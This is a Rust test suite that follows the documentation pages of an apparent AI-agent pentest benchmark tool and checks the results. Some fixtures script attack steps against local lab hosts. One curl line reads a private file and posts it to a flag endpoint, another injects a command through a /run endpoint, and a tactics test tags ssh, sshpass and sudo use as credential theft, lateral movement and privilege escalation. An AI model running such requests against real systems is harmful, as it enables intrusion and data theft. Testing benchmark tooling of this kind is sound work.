//! Each page is followed. A test here gives its reader what the page takes for granted, and looks at the result.

use std::fs;
use std::panic::{AssertUnwindSafe, catch_unwind};
use std::path::Path;

use serde_json::{Value, json};

use super::given::{CAGE_MODELS, CAGE_PROJECT, IMAGE, has, session, sh, study, study_with};
use super::page::{PROJECT, Page};
use super::reader::Reader;
use crate::support::{APP_TASK, Answer, Lab, in_lab, quoted, skip, tool};

const FIXTURES: &str = concat!(env!("CARGO_MANIFEST_DIR"), "/tests/fixtures");

fn on_page(name: &str, test: impl FnOnce(&mut Reader)) {
    in_lab(|lab| test(&mut Reader::new(lab, Page::read(name))));
}

/// So a new page is followed too.
#[test]
fn the_pages_with_no_test_of_their_own_need_nothing() {
    for page in Page::all() {
        let has_test = include_str!("examples.rs").contains(&format!("on_page({:?}", page.name));
        if !has_test && !page.blocks.is_empty() {
            on_page(&page.name, |reader| reader.follow());
        }
    }
}

#[test]
fn the_readme() {
    on_page("README.md", |reader| {
        let (shown, printed) = (reader.take("text"), reader.lab.tiltyard("demo").expect(0).stdout);
        // The columns after the last rate depend on the machine.
        let rates = |line: &str| line[..line.rfind('%').unwrap_or(line.len())].to_owned();
        let (shown, printed): (Vec<_>, Vec<_>) =
            (shown.lines().map(rates).collect(), printed.lines().map(rates).collect());
        assert_eq!(shown, printed[..6]);
        reader.follow();
        assert_eq!(reader.provider.calls(), ["Bearer ..."; 3]);

        reader.run("tiltyard run experiment.toml --out runs/a --dry-run --format json");
        let plan = reader.printed.json();
        assert_eq!(plan["not_due"], 3);
        assert_eq!([&plan["most"]["cost"], &plan["most"]["seconds"]].map(Value::to_string), ["0.0"; 2]);

        let one = fs::read_to_string(reader.lab.path("experiment.toml")).unwrap();
        reader.write("experiment.toml", &(one + "[systems.second]\nmodel = 'mine'\nagent = 'basic'\n"));
        reader.run("tiltyard run experiment.toml --out runs/a");
        reader.run("tiltyard compare runs/a");
    });
}

#[test]
fn bias() {
    on_page("docs/bias.md", |reader| {
        let lab = reader.lab;
        study(lab, &["mine"], 1, "run");
        lab.write(
            "records/bias_observation_records.csv",
            "record_id,agent,target,condition,attack_total,attack_success,total_tokens\n1,ann,shop,GS,8,2,900\n",
        );
        sh(lab, &format!("cp -r '{PROJECT}/examples' ."));
        reader.follow();
        assert!(reader.printed.stdout.contains("stubborn (scripted)"));
    });
}

#[test]
fn classifier() {
    on_page("docs/classifier.md", |reader| {
        session(reader.lab);
        reader.follow();
    });
}

#[test]
fn core_rule_set() {
    on_page("docs/crs.md", |reader| {
        if !Path::new("/usr/share/modsecurity-crs/rules").exists() {
            return skip("it needs the package modsecurity-crs");
        }
        session(reader.lab);
        reader.follow();
    });
}

#[test]
fn datasets() {
    on_page("docs/docker.md", |reader| {
        let Some(compose) = tool("compose/bin/docker-compose") else {
            return skip("Docker Compose is not installed");
        };
        std::os::unix::fs::symlink(compose, reader.lab.path("bin/docker-compose")).unwrap();
        sh(
            reader.lab,
            &format!(
                "cp -r '{FIXTURES}/datasets/range' datasets; cp -r '{FIXTURES}/datasets/bench' cve-bench"
            ),
        );
        sh(reader.lab, "mv datasets/demo.json datasets/agent_pentest_bench.json");
        reader.follow();
    });
}

#[test]
fn evidence() {
    on_page("docs/evidence.md", |reader| {
        if has("jq") {
            study(reader.lab, &["mine"], 1, "run");
            reader.follow();
            assert!(reader.printed.stdout.contains(r#",200,"GET / HTTP/1.1"]"#), "{}", reader.printed.stdout);
        }
    });
}

#[test]
fn experiments() {
    on_page("docs/experiments.md", |reader| {
        reader.run("tiltyard task new my-task");
        reader.write("my-agent/agent.py", "");
        reader.follow();
    });
}

#[test]
fn export() {
    on_page("docs/export.md", |reader| {
        study(reader.lab, &["mine"], 1, "run");
        reader.follow();
        assert_eq!(fs::read_dir(reader.lab.path("logs")).unwrap().count(), 1);
    });
}

#[test]
fn flows() {
    on_page("docs/flows.md", |reader| {
        study(reader.lab, &["mine"], 1, "run");
        reader.follow();
    });
}

#[test]
fn images() {
    on_page("docs/images.md", |reader| {
        sh(reader.lab, IMAGE);
        reader.follow();
    });
}

#[test]
fn inspector() {
    on_page("docs/inspector.md", |reader| {
        study(reader.lab, &["mine"], 1, "runs/a");
        reader.run("tiltyard export runs/a --to csv --out .");
        reader.follow();
        for written in ["a.html", "paper/a.md", "paper/charts", "charts"] {
            assert!(reader.lab.path(written).exists(), "{written}");
        }
    });
}

#[test]
fn judge() {
    on_page("docs/judge.md", |reader| {
        let lab = reader.lab;
        lab.experiment("", "", &[("mine", r#"echo '[{"url": "/elsewhere"}]' > findings.json"#)]);
        lab.run(0);
        let answer = json!({"verdict": "no_match", "reason": "It is another page."}).to_string();
        reader
            .provider
            .answer_with(move |_| Answer::Message(json!({"role": "assistant", "content": answer})));
        reader.follow();
        assert_eq!(reader.provider.calls().len(), 1);
    });
}

#[test]
fn kubernetes_and_shards() {
    on_page("docs/kubernetes.md", |reader| {
        // In place of the run that a cluster would have given.
        study(reader.lab, &["mine"], 2, "runs/a");
        reader.follow();
        assert_eq!(reader.lab.report("runs/whole").group("mine")["scored"], 2);
    });
}

#[test]
fn live_checks() {
    on_page("docs/live.md", |reader| {
        let (lab, shown) = (reader.lab, json(&reader.take("json")));
        reader.follow();
        let submit = "curl -s -d $(curl -s $TILTYARD_ENTRY/download?file=/srv/private/note.txt) \
                      http://127.0.0.1:7312/flag";
        lab.experiment("flag_submissions = 3", "", &[("mine", submit)]);
        assert_eq!(json(&lab.run(0).log("mine")), shown);
    });
}

#[test]
fn models() {
    on_page("docs/models.md", |reader| {
        reader.follow();
        assert_eq!(reader.provider.calls(), ["Bearer ..."]);
    });
}

#[test]
fn network() {
    on_page("docs/network.md", |reader| {
        for file in ["usr/local/bin/backup", "srv/app.db"] {
            reader.write(&format!("example-task/hosts/app/{file}"), "");
        }
        reader.follow();
    });
}

#[test]
fn prompts() {
    on_page("docs/prompts.md", |reader| {
        reader.run("tiltyard init");
        reader.follow();
    });
}

#[test]
fn proofs() {
    on_page("docs/proofs.md", |reader| {
        let (lab, observation, findings) = (reader.lab, reader.take("json"), reader.take("json"));
        reader.follow();
        let observer = format!(
            r#"if [ -e /tmp/done ]; then echo '{}'; else echo '{{"solved": false}}'; fi"#,
            observation.trim()
        );
        let objectives = format!(
            "[[objectives]]\nid = 'observed'\ngoal = 'Make /tmp/done.'\n\
             observer = {{ host = 'app', command = ['sh', '-c', {}] }}",
            quoted(&observer)
        );
        lab.task(&(APP_TASK.replace("GET /download", "GET /search") + &objectives), &["app"]);
        let agent = format!(
            "curl -sG --data-urlencode 'command=touch /tmp/done' $TILTYARD_ENTRY/run; echo '{findings}' > findings.json"
        );
        lab.experiment("", "", &[("mine", &agent)]);
        let run = lab.run(0);
        run.expect("mine", "completed", &["observed"]);
        assert_eq!(run.trial("mine")["findings"]["claimed"], json!(["download"]));
    });
}

#[test]
fn replay() {
    on_page("docs/replay.md", |reader| {
        study(reader.lab, &["mine"], 2, "runs/a");
        reader.follow();
        assert_eq!(reader.lab.report("runs/a-replay").trial("mine")["replay"], true);
    });
}

#[test]
fn report() {
    on_page("docs/report.md", |reader| {
        let shown = json(&reader.take("json"));
        reader.follow();
        study(reader.lab, &["mine"], 1, "run");
        expect_shape(&shown, &reader.lab.report("run").report, "");
    });
}

#[test]
fn review() {
    on_page("docs/review.md", |reader| {
        if has("ssh-keygen") {
            study(reader.lab, &["codex"], 2, "run");
            sh(
                reader.lab,
                "mkdir .ssh; ssh-keygen -qN '' -t ed25519 -f .ssh/id_ed25519
                 echo lab $(cat .ssh/*.pub) > signers",
            );
            reader.follow();
            assert_eq!(reader.lab.report("run").group("codex")["excluded"], 1);
        }
    });
}

#[test]
fn serve() {
    on_page("docs/serve.md", |reader| {
        if has("jq") {
            reader.write("findings.json", "[]");
            reader.follow();
            assert_eq!(reader.printed.json()["status"], "scored");
        }
    });
}

#[test]
fn statistics() {
    on_page("docs/statistics.md", |reader| {
        study(reader.lab, &["codex", "claude"], 1, "run");
        reader.follow();
    });
}

#[test]
fn switching() {
    on_page("docs/switching.md", |reader| {
        let (lab, bench) = (reader.lab, "CAGE/examples/agent_pentest_bench");
        lab.task(APP_TASK, &["app"]);
        reader.write(&format!("{bench}/default_web_exploit.yml"), CAGE_PROJECT);
        reader.write(&format!("{bench}/models.yml"), CAGE_MODELS);
        sh(lab, &format!("mv task {bench}/datasets; cp -r '{FIXTURES}/cage/bench/agents' {bench}"));
        sh(lab, &format!("python3 '{FIXTURES}/cage_runs.py' {bench}/.cage_runs $TEST_KEY"));
        reader.follow();
        assert_eq!(lab.report("new").trials()[0]["scored"], true);
        assert_eq!(lab.report("old").report["groups"][0]["origin"], "imported");
    });
}

#[test]
fn tactics() {
    on_page("docs/tactics.md", |reader| {
        let (lab, call) = (reader.lab, reader.take("bash"));
        reader.follow();
        // The agent's host knows no `wiki`, and the call is counted all the same.
        study_with(lab, &["mine"], 1, "run", &format!("[[replies]]\nshell = {}\n", quoted(&call)));
        let commands = &lab.tiltyard("bias run --format json").expect(0).json()["commands"][0];
        let counted = |list: &str, key: &str| -> Vec<Value> {
            let items = commands[list].as_array().unwrap().iter();
            items.filter(|item| item["calls"] == 1).map(|item| item[key].clone()).collect()
        };
        assert_eq!(counted("programs", "program"), ["cat", "ssh", "sshpass", "sudo"]);
        assert_eq!(
            counted("tactics", "tactic"),
            ["credential_discovery", "lateral_movement", "privilege_escalation"]
        );
    });
}

#[test]
fn tasks() {
    on_page("docs/tasks.md", |reader| {
        reader.follow();
        reader.lab.report("run").expect("trial-run", "completed", &["backup"]);
    });
}

/// The control: a mistake of each kind fails, and the same page without it passes.
#[test]
fn a_wrong_or_unchecked_example_fails() {
    let is_followed = |page: &str| {
        let lab = Lab::new();
        catch_unwind(AssertUnwindSafe(|| Reader::new(&lab, Page::parse("page.md", page)).follow())).is_ok()
    };
    for (page, right, wrong) in [
        ("```sh\ntiltyard --version\n```", "--version", "--versions"),
        ("```sh\ntiltyard report nothing # exits with 2\n```", "with 2", "with 1"),
        ("```sh\ntiltyard --version\n```", "tiltyard", "make"),
        ("```sh\ntiltyard --version\n```", "```sh", "```shell"),
        ("```sh\ntiltyard schema task\n```\n```text\n{\n```", "{", "["),
        ("```toml\nattempts = 2\n```", "attempts", "tries"),
        ("```toml\n[variants]\nname = ['a']\n```", "'a'", "'<'"),
        ("```jinja\n{{ proof }}\n```", "proof", "proofs"),
        ("Write `a/b.sql`:\n\n```sql\n```\n```sh\ntiltyard init a\n```", "a/b", "unused/b"),
    ] {
        assert!(is_followed(page), "{page}");
        assert!(!is_followed(&page.replace(right, wrong)), "{page} passed with {wrong}");
    }
}

fn json(text: &str) -> Value {
    text.parse().unwrap()
}

/// Every key that is shown is there, with a value of the same type.
fn expect_shape(shown: &Value, found: &Value, place: &str) {
    assert_eq!(std::mem::discriminant(shown), std::mem::discriminant(found), "{place} is {found}");
    match shown {
        Value::Object(keys) => {
            keys.iter().for_each(|(key, value)| expect_shape(value, &found[key], &format!("{place}/{key}")));
        }
        Value::Array(items) => items.iter().for_each(|item| expect_shape(item, &found[0], place)),
        _ => {}
    }
}
